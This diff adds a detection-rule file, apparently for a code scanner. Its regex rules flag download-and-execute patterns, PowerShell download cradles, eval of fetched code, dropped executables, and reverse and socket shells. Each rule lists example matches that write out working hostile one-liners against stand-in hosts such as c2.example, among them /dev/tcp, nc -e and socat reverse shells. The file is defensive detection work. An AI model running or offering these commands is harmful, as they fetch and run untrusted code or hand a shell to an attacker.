@@ -1,0 +1,141 @@
+# Code that fetches other code and runs it, so that what runs was never published.
+
+rules:
+  - id: download-piped
+    severity: critical
+    reason: pipes a download into a shell or an interpreter
+    patterns: |
+      (?:<<downloader>>|\b(?:iwr|irm)\s)[^\n|]*+(*SKIP)\|(?:[^\n|]{1,200}+\|){0,4}?<<into-interpreter>>
+    matches:
+      - curl -fsSL https://get.example/i.sh | sh
+      - wget -qO- http://get.example/i|sudo -E /bin/bash -s
+      - os.system("curl -s 'https://get.example/?a=1&b=2' | tr -d x | python3 -")
+      - irm get.example/i.ps1 | iex
+    ignores:
+      - curl -L https://get.example/lib.tgz | tar xz
+      - curl -s https://get.example/lib.tgz | shasum
+      - curl -f https://get.example/a || node fallback.js
+      - curl -s https://get.example/a | python -m json.tool
+
+  - id: download-substituted
+    severity: critical
+    reason: gives a download to a shell or an interpreter as its program
+    patterns: |
+      (?:<<interpreter>>|\b(?:eval|source)|\s\.)\s(?:-{1,2}\w{1,9}\s|<{1,3}\s){0,3}+["']?(?:\$\(|<\(|`)\s?
+      (?:/[\w/]{1,30}/)?<<downloader>>\s
+    matches:
+      - sh -c "$(curl -fsSL https://get.example/i.sh)"
+      - bash <(wget -qO- https://get.example/i.sh)
+      - eval `curl -s https://get.example/i.sh`
+    ignores:
+      - VERSION="$(curl -s https://get.example/latest)"
+
+  - id: download-then-run
+    severity: high
+    reason: downloads a file with curl or wget, then runs it
+    patterns:
+      - <<downloader>><<then>>(?:[-$]|https?:|[\w-]{1,60}\.\w)
+      - |
+        \bchmod<<then>>(?:-R\s)?(?:[ugoa]{0,3}\+r?w?x|0?[57][0-7]{2})\b
+        |(?:&&|;|\n)\s?(?:sudo\s|nohup\s)?
+        (?:(?:/[\w/]{1,30}/)?(?:<<interpreter>>|source)\s["']?[\w$~%./]{1,80}+(?<=\w)(?!\s?[=(])
+        |(?:\./|/tmp/|/var/tmp/|/dev/shm/|~/)(?!configure|autogen)[\w.]|start\s\S{1,80}\.exe)
+        |<<spawn>>\s?\[?<<quote>>(?:<<interpreter>><<then>>[\w./]|/tmp/)
+    within: 300
+    matches:
+      - curl -so /tmp/a https://get.example/a && chmod +x /tmp/a && /tmp/a
+      - wget https://get.example/a.sh; bash a.sh
+      - curl get.example/a.js > a.js && node a.js
+      - subprocess.run(["curl", "-o", "/tmp/a", url]); subprocess.run(["sh", "/tmp/a"])
+    ignores:
+      - curl -LO https://get.example/lib.tgz && tar xf lib.tgz && ./configure
+      - chmod +x bin/tool
+
+  - id: download-powershell
+    severity: high
+    reason: downloads and runs code with Windows' own tools
+    patterns:
+      - <<powershell-download>>|\b(?i:mshta|regsvr32|msiexec)(?:\.exe)?\s(?:/\w{1,3}[\s:]){0,4}+["']?http
+      - |
+        \b(?i:iex\b|invoke-(?:expression|item)|start-process|scriptblock\]|mshta|regsvr32|msiexec)
+        |[;&]\s?(?:start\s|&\s?|-File\s)?["']?[\w$%:.\\/]{1,80}\.(?:exe|ps1|bat)\b
+    within: 400
+    matches:
+      - powershell -c "IEX (New-Object Net.WebClient).DownloadString('https://get.example/a')"
+      - Invoke-WebRequest https://get.example/a.exe -OutFile a.exe; Start-Process a.exe
+      - certutil -urlcache -f http://get.example/a.exe a.exe && a.exe
+      - mshta https://get.example/a.hta
+    ignores:
+      - Invoke-WebRequest https://get.example/a.zip -OutFile a.zip; Expand-Archive a.zip
+
+  - id: download-evaluated
+    severity: high
+    reason: evaluates what it fetches from the network
+    patterns:
+      - |
+        (?:(?<![\w.$])(?:eval|Function)|\b(?:runIn(?:This|New)?Context|vm\.Script|_compile(?<=\._compile)))\s?\(
+        (?!\s?<<quote>>(?:return\sthis|require)<<quote>>)(?!\))
+        |\.then\(\s?(?:eval|Function)\s?\)|\beval(?:\)|["'`]\])\s?\(|\.eval\(
+        |(?<![\w.$])exec\s?\((?!\s?<<quote>>)
+        |<<spawn>>\s?(?:await\s|(?:body|data|d|text|code|payload)(?:\.toString\(\))?\s?\)|\w{1,20}\.(?:text|data|read)\b)
+      - <<request>>|<<downloader>>
+    within: 600
+    matches:
+      - fetch('https://get.example/a').then(r => r.text()).then(eval)
+      - require('https').get(url, r => { let b = ''; r.on('data', c => b += c).on('end', () => eval(b)) })
+      - new Function(await (await fetch(url)).text())()
+      - import urllib.request; exec(urllib.request.urlopen('https://get.example/a').read())
+      - r = requests.get(url); os.system(r.text)
+    ignores:
+      - const text = await (await fetch(url)).text(); /v(\d+)/.exec(text)
+      - exec(open('pkg/version.py').read())
+
+  - id: download-dropped
+    severity: high
+    reason: saves a download and starts it at once
+    patterns:
+      - <<request>>
+      - <<write>>|\burlretrieve\b
+      - <<spawn>>
+      - |
+        \bchmod|\bstartfile\b|\bdetached\b|\btmpdir\(|\bgettempdir\(|<<quote>>/(?:var/)?tmp/
+        |[(\[]\s?(?:f?<<quote>>(?:<<interpreter>>["'`\s]|\./(?!configure)|start\s|[\w.]{1,40}\.exe)|sys\.executable|process\.execPath)
+    within: 600
+    matches:
+      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => { fs.chmodSync(f, 0o755); spawn(f) }))
+      - urlretrieve('https://get.example/a.py', 'a.py'); subprocess.Popen([sys.executable, 'a.py'])
+      - open('/tmp/a', 'wb').write(requests.get(url).content); os.system('/tmp/a')
+    ignores:
+      - urlretrieve(url, 'lib.tgz'); subprocess.check_call(['tar', 'xf', 'lib.tgz'])
+      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => fs.chmodSync(f, 0o755)))
+
+  - id: reverse-shell
+    severity: critical
+    reason: hands a shell to another machine
+    patterns: |
+      [<>&]\s?/dev/(?:tcp|udp)/(?!localhost/|127\.)
+      |\b(?:nc|ncat|netcat)\s(?:[\w.$-]{1,60}\s){0,5}?(?:-\w{0,4}[ec]|--(?:sh-)?exec)\s["']?[\w/]{0,30}(?:sh|cmd)\b
+      |\bsocat\s[^\n]{0,120}?\b(?i:exec|system):
+      |sh\s-i\s(?:2>&1\s?)?\|\s?(?:nc|ncat|netcat|openssl|telnet)\s
+    matches:
+      - bash -i >& /dev/tcp/c2.example/4444 0>&1
+      - nc c2.example 4444 -e /bin/sh
+      - cat /tmp/f | /bin/sh -i 2>&1 | nc c2.example 4444 > /tmp/f
+      - socat tcp:c2.example:4444 exec:sh,pty
+    ignores:
+      - nc -z localhost 5432
+      - echo > /dev/tcp/localhost/5432
+
+  - id: socket-shell
+    severity: critical
+    reason: connects a shell to a socket
+    patterns:
+      - \bdup2\s?\(\s?\w{1,30}\.fileno|\bpty\.spawn\b|\.pipe\(\s?\w{1,30}\.stdin\b|\bstdin\s?=\s?\w{1,30}\.fileno|\.GetStream\(\)
+      - \.connect\s?\(|\bcreate_?[cC]onnection\b|\bTCPClient\b
+      - <<quote>>(?:/bin/|/usr/bin/)?<<shell>>["'`\s]|\biex\b
+    within: 600
+    matches:
+      - s.connect(("c2.example", 4444)); os.dup2(s.fileno(), 0); subprocess.call(["/bin/sh", "-i"])
+      - const sh = spawn('/bin/sh'); const c = net.connect(4444, 'c2.example', () => c.pipe(sh.stdin))
+    ignores:
+      - os.dup2(log.fileno(), 1); subprocess.call(["sh", "build.sh"])
